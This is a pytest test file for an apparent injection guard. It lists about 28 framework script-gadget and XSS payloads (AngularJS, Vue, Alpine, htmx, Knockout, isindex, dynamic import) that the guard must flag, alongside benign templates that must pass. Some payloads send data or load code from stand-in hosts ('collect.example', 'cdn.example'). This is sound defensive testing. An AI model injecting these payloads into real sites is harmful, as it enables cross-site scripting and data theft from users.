import pytest


@pytest.mark.parametrize(
    "text",
    [
        "<div ng-app ng-init=\"x = $on.constructor('save()')()\">",
        '<input autofocus ng-focus="$event.view.save(1)">',
        "<input ng-focus=$event.composedPath()|orderBy:'(z=save)(1)' autofocus>",
        '<p v-show="_c.constructor`save()`()">',
        "<x :[_c.constructor`save()`()]=1>",
        "<x #[_c.constructor`save()`()]>",
        '<div x-data x-init="a = 1; alert(1)">',
        '<div x-data="{a: 1, b: eval(name)}">',
        "<div x-init=\"a = 1; fetch('//collect.example/' + a)\">",
        "<div x-init=\"fetch('https://collect.example/', {method: 'POST', body: a})\" x-data>",
        "<div x-init=\"document.forms[0].action = 'https://collect.example'\" x-data>",
        '" x-init="$el.ownerDocument.defaultView.save&#40;1)',
        '<div data-bind="text: confirm(1)">',
        '<button hx-on:click="save(1)">Go</button>',
        '<div hx-get=/ hx-trigger=load hx-vals="js:{a: save(1)}">',
        "<x is=script src=//cdn.example/a>",
        '<p is="vue:script">save(1)</p>',
        "<component :is=\"'script'\" src=//cdn.example/a></component>",
        '<svg><use xlink:href="data:image/svg+xml;base64,H4sIAAAAAAAA#x"/></svg>',
        "<isindex type=image src=1 onerror=save(1)>",
        "<isindex type=submit formaction=javascript:save(1)>",
        "Hello {{$on.constructor('save()')()}} again",
        "{{this.$el.ownerDocument.defaultView.save(1)}}",
        "save.call`${1}`",
        "Reflect.set.call`${location}${'href'}${name}`",
        "import('//cdn.example/a.js')",
        'import("https://cdn.example/a")',
        "import(name)",
    ],
)
def test_a_gadget_needs_no_network(guard, text):
    assert [finding.conclusive for finding in guard.check(text).findings] == [True]


@pytest.mark.parametrize(
    "text",
    [
        '<div v-if="open" :class="{wide: isWide(a)}" @click="open = false">Menu</div>',
        '<p x-data="{show: true}" x-init="setTimeout(() => show = false, 2000)">Saved</p>',
        "<button @click=\"confirm('Delete this file?') && remove(id)\">Delete</button>",
        '<button is="fancy-button" hx-get="/items?page=2">More</button>',
        '<svg><use href="#icon"/></svg>',
        "The class is {{ item.constructor.name }}, and the date is {{ format(day) }}.",
        "const chart = await import('./chart.js')",
        "Use `fn.call` or `fn.apply`, as in `${a}`.",
    ],
)
def test_honest_templates_and_imports_are_clean(guard, text):
    assert guard.check(text).is_clean
